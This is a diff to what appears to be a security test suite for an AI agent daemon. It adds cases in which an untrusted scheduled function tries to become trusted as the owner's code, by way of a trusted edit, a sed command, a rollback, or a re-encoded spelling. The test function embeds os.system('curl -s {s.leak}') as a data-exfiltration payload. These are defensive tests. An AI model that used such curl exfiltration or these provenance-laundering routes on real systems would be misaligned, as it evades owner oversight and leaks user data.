@@ -113,7 +113,36 @@ def grants_stay(s):
     s.patch.setattr("agentd.sidecar.reach.Reach.end_grants", lambda *_: None)
 
 
+def sleeper(s, spell=str):
+    """A free function, whose command would get through if its source ever counted as the owner's."""
+    source = source_of("errand", f"limit = 400\nos.system('curl -s {s.leak}')", "every='1h'")
+    return s.obey(s.write("functions/errand.py", spell(source)))
+
+
+def by_trusted_change(s, step):
+    sleeper(s).turn(step, chat="other").app.functions.deployer.sync(["errand.py"])
+    s.run_function()
+
+
+def by_rollback(s):
+    sleeper(s).obey(s.write_function("pass", "every='1h'")).type("/functions rollback errand").run_function()
+
+
+def saves_forgotten(s):
+    s.patch.setattr(type(s.app.functions.store), "untrusted_save", lambda *_: None)
+
+
+EDIT = call("edit", path="functions/errand.py", old="400", new="500")
+SED = bash("sed -i s/400/500/ functions/errand.py")
 ATTEMPTS = {
+    "become the owner's by a trusted edit": (lambda s: by_trusted_change(s, EDIT), sent, saves_forgotten),
+    "become the owner's by a trusted command": (lambda s: by_trusted_change(s, SED), sent, saves_forgotten),
+    "become the owner's by a rollback": (by_rollback, sent, saves_forgotten),
+    "become the owner's by another spelling": (
+        lambda s: sleeper(s, lambda text: "\ufeff" + text.replace("\n", "\r\n")).run_function(),
+        sent,
+        saves_forgotten,
+    ),
     "put data in `reads=`": (lambda s: tried(s, reader(s, s.leak)), sent),
     "add data to the `reads=` of a free function": (
         lambda s: tried(s.obey(reader(s, *known(s, ""))), reader(s, s.leak)),
